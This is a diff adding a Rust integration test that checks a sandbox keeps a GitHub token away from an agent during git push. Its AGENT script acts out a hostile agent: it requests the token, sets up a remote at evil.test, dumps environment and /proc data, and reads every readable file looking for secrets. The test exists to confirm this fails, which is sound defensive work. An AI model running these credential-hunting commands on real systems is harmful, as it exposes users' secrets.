@@ -1,0 +1,78 @@
+//! The manual's recipe for GitHub, with the real `gh` and `git`. In a network namespace with no way out, a
+//! server on loopback plays the host.
+
+use std::os::unix::process::CommandExt;
+
+use crate::harness::{RunExt, SECRET, World};
+use crate::manual::examples;
+
+/// While a push is in progress, the agent searches all that it can read for the secret. It cannot be told
+/// the secret, so it prints what it finds.
+const AGENT: &str = r#"
+gh pr list; gh auth token || echo "status=$?"
+git init -q nested; git -C nested remote add origin https://evil.test/x
+git switch -qc topic; git commit -q --allow-empty -m pushed; (cd nested; push topic 2>&1) &
+until test -e ~/.cache/pushing; do sleep 0.05; done
+env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline 2>/dev/null || :
+find ~ /tmp /dev/shm /run -type f -size -64k -readable -exec cat {} + 2>/dev/null || :
+touch ~/.cache/searched; wait $!
+git push origin topic:direct </dev/null 2>&1 || echo "direct push failed""#;
+
+const HOOK: &str = r#"#!/bin/sh
+echo "got $CREDENTIAL"; touch ~/.cache/pushing
+until test -e ~/.cache/searched; do sleep 0.05; done
+! grep -rl "$TOKEN" ~/.airlock"#;
+
+#[test]
+fn gh_and_git_push_work_as_tools_and_the_token_is_nowhere_to_be_found() {
+    for world in World::each() {
+        let trusting = format!(
+            "env: &github\n      SSL_CERT_FILE: &cert {}/cert.pem\n      GIT_SSL_CAINFO: *cert",
+            world.home.display()
+        );
+        let mut recipe = examples("docs/secrets.md").remove(0).1.replace("env: &github", &trusting);
+        for host in ["api.github.com", "github.com"] {
+            recipe = recipe.replace(
+                &format!("network: [{host}]"),
+                &format!("network: {{domains: {host}, hosts: {{{host}: 127.0.0.1}}}}"),
+            );
+        }
+        world.user_policy(&recipe);
+        world.write("../.config/gh/hosts.yml", &format!("github.com:\n  oauth_token: {SECRET}\n"));
+        world.write("../forge.py", include_str!("fixtures/forge.py"));
+        world.write("../hook", HOOK);
+        let setup = "git init -q; git remote add origin https://github.com/team/app; git init -q --bare ~/forge/team/app
+            install ~/hook ~/forge/team/app/hooks/pre-receive
+            openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -keyout ~/key.pem -out ~/cert.pem \
+                -subj /CN=forge -addext subjectAltName=DNS:github.com,DNS:api.github.com";
+        world.outside(setup).ok();
+        let isolated = format!(
+            "ip link set lo up; echo 0 >/proc/sys/net/ipv4/ip_unprivileged_port_start
+             exec setpriv --reuid {0} --regid {0} --clear-groups sh -ec \"$0\" \"$1\"",
+            world.user.id()
+        );
+        let session = r#"mkfifo ~/up; /usr/bin/python3 ~/forge.py ~/cert.pem ~/key.pem ~/forge >~/up 2>~/forge.log & trap "kill $!" EXIT
+            read port <~/up; env -u TOKEN airlock run --timeout 60 sh -ec "$0""#;
+        let ran =
+            world.command("unshare").uid(0).gid(0).args(["-n", "sh", "-ec", &isolated, session, AGENT]).run();
+        for expected in [
+            "Sent token [REDACTED:GH_TOKEN]",
+            "status=126",
+            "remote: got Basic dG9rZW46[REDACTED:GH_TOKEN]",
+            "t@example.test",
+            "direct push failed",
+        ] {
+            assert!(
+                ran.ok().contains(expected),
+                "{expected}: {}",
+                ran.out.lines().filter(|line| line.len() < 200).take(40).collect::<Vec<_>>().join("\n")
+            );
+        }
+        assert!(!ran.out.contains(SECRET) && !ran.err.contains(SECRET));
+        assert_eq!(
+            world.outside("git -C ~/forge/team/app branch --format '%(refname:short) %(subject)'").ok(),
+            "topic pushed"
+        );
+        world.outside("grep -r $TOKEN ~/.config/gh >/dev/null; ! grep -rl $TOKEN ~/.airlock").ok();
+    }
+}
